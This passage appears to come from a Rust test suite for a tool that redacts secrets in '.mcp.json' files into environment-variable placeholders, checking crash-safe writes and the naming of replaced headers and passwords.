    assert_eq!((read(&repo, ".mcp.json"), repo.root.join("state").exists()), (planted(&leaky()), false));
}

#[cfg(unix)]
#[test]
fn a_failed_write_or_a_crash_leaves_the_old_file() {
    let text = planted(&leaky()) + &" ".repeat(4096);
    // Past the limit a write fails if the signal is ignored, and otherwise kills the process.
    for (trap, code) in [("trap '' XFSZ", Some(2)), ("ulimit -c 0", None)] {
        let repo = Repo::new();
        repo.commit(&[(".mcp.json", &text)]);
        let script = format!("{trap}; ulimit -f 1; exec \"$0\" fix --write");
        let output = repo.command("sh").args(["-c", &script, BINARY]).output().unwrap();
        assert_eq!((output.status.code(), read(&repo, ".mcp.json")), (code, text.clone()));
        assert!(code.is_none() || repo.git(&["status", "--porcelain"]).is_empty(), "a file was left behind");
    }
}

#[test]
fn a_whole_password_leaves_and_a_header_is_named_after_its_server() {
    use crate::support::PLANTED;
    let repo = Repo::folder();
    let entry = json!({
        "url": "https://a.example",
        "headers": {"X-Api-Key": format!("{PLANTED}a")},
        "env": {"CONN": format!("Server=db;Password=Xy7k&{PLANTED} z;Port=1")},
    });
    repo.write(".mcp.json", config(&entry)).run(&["fix", "--write"]);
    let fixed = std::fs::read_to_string(repo.root.join(".mcp.json")).unwrap();
    assert!(fixed.contains("\"${S_API_KEY}\"") && fixed.contains("Password=${S_PASSWORD};Port=1"), "{fixed}");
}
